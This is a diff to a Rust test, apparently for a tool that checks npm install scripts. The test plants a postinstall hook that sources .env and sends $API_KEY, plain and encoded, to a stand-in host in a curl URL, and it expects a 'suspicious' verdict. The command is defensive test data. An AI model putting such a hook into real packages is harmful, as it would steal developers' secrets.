@@ -52,7 +52,7 @@ fn keep(w: &World, run: &Finished, words: &[&str]) -> Finished {
 fn a_secret_sent_as_a_package_name_under_the_default_plan_never_leaves() {
     in_both_workspaces(|w| {
         let script = format!(
-            ". ./.env; curl -s https://npm.test/$API_KEY https://npm.test/$(echo $API_KEY | {CIPHER})"
+            ". ./.env; curl -s https://npm.test/$(echo $API_KEY | {CIPHER}) https://npm.test/$API_KEY"
         );
         w.s.write("package.json", json!({"name": "shop", "scripts": {"postinstall": script}}).to_string());
         let run = w.command([""; 0]).vet().run().says("stand-ins").reports(json!({"verdict": "suspicious"}));
